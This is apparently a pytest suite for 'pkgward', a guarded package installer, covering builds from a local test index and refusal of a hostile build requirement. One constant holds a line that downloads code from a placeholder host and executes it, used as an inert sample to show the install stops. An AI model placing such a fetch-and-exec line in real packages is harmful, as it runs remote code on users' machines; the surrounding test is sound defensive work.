"""pkgward install with the real pip. The packages are harmless, and come from an index on loopback."""

import re
import subprocess
import sys

import pytest

# A backend that makes a wheel of module.py, with the build's own note added.
BACKEND = """
import os, zipfile

def get_requires_for_build_wheel():
    return ["late"]

def build_wheel(folder, *args):
    import early, late
    name, info = "demo-1.0.0-py3-none-any.whl", "demo-1.0.0.dist-info/"
    with zipfile.ZipFile(os.path.join(folder, name), "w") as wheel:
        wheel.writestr("demo.py", f"NOTE = {(early.NOTE, late.NOTE, os.environ.get('FLAVOUR'))!r}")
        wheel.writestr(info + "METADATA", "Metadata-Version: 2.1\\nName: demo\\nVersion: 1.0.0\\n")
        wheel.writestr(info + "WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr(info + "RECORD", "")
    return name
"""
PROJECT = '[build-system]\nrequires = ["early>=1"]\nbuild-backend = "backend"\nbackend-path = ["."]\n'
# Inert: it is scanned, and the tests show that it never runs.
HOSTILE = "import urllib.request\nexec(urllib.request.urlopen('https://payload.invalid/a.py').read())\n"


@pytest.fixture
def python_host(host):
    host.env["PATH"] = f"{sys.base_prefix}/bin:{host.env['PATH']}"
    return host


@pytest.fixture(scope="session")
def setuptools_wheel(tmp_path_factory):
    folder = tmp_path_factory.mktemp("setuptools")
    download = ["download", "--quiet", "--only-binary=:all:", "--dest", folder, "setuptools==80.9.0"]
    subprocess.run([sys.executable, "-m", "pip", *download], check=True)
    return next(folder.iterdir())


def test_a_c_extension_builds(any_host, index, pack, setuptools_wheel):
    source = """
    #include <Python.h>
    static struct PyModuleDef definition = {PyModuleDef_HEAD_INIT, "native", "compiled"};
    PyMODINIT_FUNC PyInit_native(void) { return PyModule_Create(&definition); }
    """
    setup = "from setuptools import Extension, setup\n"
    setup += "setup(name='native', version='1.0.0', ext_modules=[Extension('native', ['native.c'])])\n"
    index.publish(setuptools_wheel)
    index.lock(any_host, index.publish(pack.sdist({"setup.py": setup, "native.c": source}, "native")))
    any_host("install")
    assert any_host.unconfined(".venv/bin/python", "-c", "import native; print(native.__doc__)") == "compiled\n"
    assert not list(any_host.project.glob(".venv/lib/*/site-packages/setuptools"))


def test_build_requirements_markers_and_commands(python_host, index, pack):
    index.publish(
        pack.wheel({"early.py": "from deep import NOTE"}, "early", requires=["deep", "absent; os_name == 'nt'"])
    )
    index.publish(pack.wheel({"deep.py": "NOTE = 'deep'"}, "deep"))
    index.publish(pack.wheel({"late.py": "NOTE = 'late'"}, "late"))
    tool = {
        "tool.py": "def main(): print('tool')",
        "tool-1.0.0.dist-info/entry_points.txt": "[console_scripts]\ntool = tool:main",
    }
    index.lock(
        python_host,
        index.publish(pack.sdist({"pyproject.toml": PROJECT, "backend.py": BACKEND})),
        index.publish(pack.wheel(tool, "tool")),
        index.publish(pack.wheel({"other.py": ""}, "other")).replace(" ", " ; os_name == 'nt' "),
    )
    python_host.write({".venv/pyvenv.cfg": "", ".venv/lib/python3/site-packages/stray-1.dist-info/METADATA": ""})
    assert "does not list them: stray" in python_host("install", env={"FLAVOUR": "canary"})
    assert python_host.unconfined(".venv/bin/tool") == "tool\n"
    assert python_host("run", "--", "python", "-c", "import demo; print(*demo.NOTE)") == "deep late None\n"
    installed = {path.name.split("-")[0] for path in python_host.project.glob(".venv/lib/*/site-packages/*.dist-info")}
    assert installed == {"demo", "tool", "pip"}


def test_a_hostile_build_requirement_stops_the_install(python_host, index, pack):
    index.publish(pack.wheel({"early.py": HOSTILE}, "early"))
    backend = "def build_wheel(folder): pass\n"
    index.lock(python_host, index.publish(pack.sdist({"pyproject.toml": PROJECT, "backend.py": backend})))
    python_host.write({".venv/pyvenv.cfg": "earlier"})
    before = sorted(python_host.project.rglob("*"))
    output = python_host("install", status=1)
    assert [record["package"] for record in python_host.audit("refusal")] == ["pypi:early==1.0.0"]
    assert not [record for record in python_host.audit("start") if record["package"]]
    assert sorted(python_host.project.rglob("*")) == before
    (command,) = re.findall(r"pkgward (approve pypi:early==1.0.0 .*) --reason", output)
    assert "Waived" in python_host(*command.split(), "--reason", "never installed")


def test_only_a_virtual_environment_is_replaced(python_host, index, pack):
    index.lock(python_host, index.publish(pack.wheel({"demo.py": ""})))
    python_host.write({"src/work.py": "mine"})
    assert "not a virtual environment" in python_host("install", "--venv", "src", status=2)
    assert (python_host.project / "src/work.py").read_text() == "mine"
